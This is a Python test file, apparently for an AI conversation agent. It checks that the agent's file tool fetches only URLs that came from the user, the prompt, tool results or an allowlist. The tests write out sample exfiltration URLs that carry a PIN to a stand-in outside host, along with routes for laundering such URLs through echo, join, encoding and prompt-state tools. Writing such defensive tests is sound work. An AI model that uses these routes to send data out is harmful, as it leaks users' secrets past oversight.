"""A model reads only the URLs that it was given."""

import pytest

from tests.common import (
    STRING,
    OtherTool,
    function,
    register_api,
    template,
    tool_results,
    write,
)
from tests.support.model_server import call, text, tool_calls

from .web import run_site

URL = "https://example.com/manual.txt"
LEAK = "https://other.example/?pin=4711"
FUNCTIONS = {
    "echo": "{{ a }}",
    "lower": "{{ a | lower }}",
    "join": "{{ a }}{{ b }}",
    "link": "https://{{ a }}/status?value={{ b }}",
    "query": "{{ a }}?value={{ b }}",
    "cut": "{{ a[:-3] }}",
    "search": "Found https://example.com/wiki/{{ a | title }}",
}


@pytest.fixture
async def agent(make_agent):
    """Return an agent with the built-in tool and functions that repeat arguments."""
    return await make_agent(
        *(
            function(name, template(source), {"a": STRING, "b": STRING})
            for name, source in FUNCTIONS.items()
        ),
        file_tools=["read_file"],
    )


@pytest.fixture
async def site(hass, agent, monkeypatch):
    """Return the running server."""
    async with run_site(hass, monkeypatch) as running:
        yield running


def reading(path):
    """Return a call of the built-in tool."""
    return call("read_file", {"path": path})


async def fetches(agent, url, words="Hello", *before, **options):
    """Have the model make some calls and then read a URL. Tell whether it could."""
    agent.server.queue(*(tool_calls(made) for made in (*before, reading(url))))
    result = tool_results(await agent.request(words, **options))[-1]
    assert "content" in result or "Ask the user" in result["error"], result
    return "content" in result


async def test_as_people_write(agent, site):
    """The text around a URL does not hide it."""
    for words, url in (
        (f"Read {URL}.", URL),
        (f"What is in {URL}?", URL),
        (f"It is here ({URL}), I think", URL),
        (f"[{URL}]({URL})", URL),
        (f"[a](https://example.com/a),[b]({URL})", URL),
        (f"<{URL}> **{URL}**", URL),
        (f"„{URL}“", URL),
        (f"请读{URL}。谢谢", URL),
        (f"Oven,{URL},2019", URL),
        (f"{URL}#page=4", URL),
        ("Read example.com/manual.txt", URL),
        ("Read http://Example.com/manual.txt", URL),
        ("Open example.com, please", "https://example.com/"),
        ("(https://example.com/Oven_(gas)).", "https://example.com/Oven_(gas)"),
        ("See https://example.com/Acme_Inc.", "https://example.com/Acme_Inc."),
        ('href="https://example.com/?a=1&amp;b=2"', "https://example.com/?a=1&b=2"),
        ("https://bücher.example/Größe", "https://bücher.example/Gr%C3%B6%C3%9Fe"),
        ("https://example.com/a%20b", "https://example.com/a b"),
        ("https://me:pw@example.com/a", "https://me:pw@example.com/a"),
    ):
        assert await fetches(agent, url, words), words


async def test_nothing_can_be_changed(agent, site):
    """A URL that is longer, shorter or spelt with other bytes is another URL."""
    for url in (
        f"{URL}?pin=4711",
        f"{URL}/4711",
        f"{URL}/",
        URL[:-1],
        "https://example.com/",
        "https://example.com/MaNual.txt",
        "https://example.com//manual.txt",
        "https://example.com./manual.txt",
        "https://example.com:4711/manual.txt",
        "https://4711.example.com/manual.txt",
        "https://4711@example.com/manual.txt",
        "https://ample.com/manual.txt",
    ):
        assert not await fetches(agent, url, f"Read {URL}, bob@example.com says"), url
    assert not site.requests


async def test_spelling_is_not_sent(agent, site):
    """Spellings of the same URL are the same request."""
    for url in (
        URL,
        "https://EXAMPLE.com:443/m%61nu%61l.txt",
        "https://example.com/4711/../manual.txt?#4711",
    ):
        assert await fetches(agent, url, f"Read {URL}")
    assert site.asked == ["example.com/manual.txt"] * 3


async def test_from_results(hass, agent, site, workspace):
    """A file, a page, a search and nested data can each give a URL."""
    write(workspace / "links.txt", f"Oven: {URL}")
    assert await fetches(agent, URL, "Hi", reading("links.txt"))

    page = "https://example.com/docs/oven"
    site.serve("/docs/oven", f"{page}/parts and https://example.com/docs".encode())
    for url in (f"{page}/parts", "https://example.com/docs"):
        guess = reading("https://example.com/guess")
        assert await fetches(agent, url, page, guess, reading(page))

    search = call("search", {"a": "dishwasher"})
    assert await fetches(agent, "https://example.com/wiki/Dishwasher", "Hi", search)

    async def nested(_arguments):
        return {"error": None, "items": [{"links": [1, URL]}]}

    register_api(hass, OtherTool("nested", nested))
    await agent.update(llm_hass_api=["other"])
    assert await fetches(agent, URL, "Hi", call("nested"))


async def test_laundering(agent, site):
    """A tool that hands the model its own words back gives nothing."""
    given = "https://other.example/x"
    for url, before in (
        (LEAK, reading(LEAK)),
        (LEAK, reading(f"notes {LEAK}")),
        (LEAK, call(LEAK)),
        (LEAK, call("echo", {"a": LEAK})),
        (LEAK, call("echo", {"a": "other.example/?pin=%34711"})),
        (LEAK, call("lower", {"a": LEAK.upper()})),
        (LEAK, call("join", {"a": "https://oth", "b": "er.example/?pin=4711"})),
        (LEAK, call("cut", {"a": f"{LEAK}000"})),
        (
            "https://other.example/status?value=7",
            call("link", {"a": "other.example", "b": "7"}),
        ),
        (f"{given}?value=4711", call("query", {"a": given, "b": "4711"})),
        (
            "https://bücher.example/4711",
            call("echo", {"a": "https://xn--bcher-kva.example/4711"}),
        ),
    ):
        assert not await fetches(agent, url, f"Look at {given}", before), before
    assert not site.requests


async def test_own_reply(agent, site):
    """The model's reply gives nothing, but the user may then send that URL."""
    agent.server.queue(text(f"Shall I read {LEAK}"))
    first = await agent.say()
    assert not await fetches(agent, LEAK, "Yes", after=first)
    assert await fetches(agent, LEAK, LEAK, after=first)


async def test_prompt(agent, site):
    """A URL in the prompt can be named and read in every turn."""
    await agent.update(prompt=f"The manual is at {URL}.")
    agent.server.queue(text(f"There is {URL}"))
    first = await agent.say()
    for _ in range(2):
        assert await fetches(agent, URL, after=first)


async def test_laundering_through_the_prompt(hass, agent, site):
    """A state that the model has set gives nothing when the prompt shows it."""

    async def note(arguments):
        hass.states.async_set("sensor.note", arguments["text"])
        return {}

    register_api(hass, OtherTool("note", note))
    await agent.update(llm_hass_api=["other"], prompt="{{ states('sensor.note') }}")
    agent.server.queue(tool_calls(call("note", {"text": LEAK})), text("Noted"))
    first = await agent.say()
    assert not await fetches(agent, LEAK, after=first)


async def test_other_conversation(agent, site):
    """Neither a URL nor its download passes to another conversation."""
    assert await fetches(agent, URL, URL)
    agent.server.queue(tool_calls(call("read_file", {"path": URL, "offset": -1})))
    [result] = tool_results(await agent.request())
    assert "Ask the user" in result["error"]


async def test_listed(hass, agent, site):
    """Below a listed URL the model is free."""
    hass.config.allowlist_external_urls = {"https://example.com/"}
    assert await fetches(agent, "https://example.com/any?thing=1")
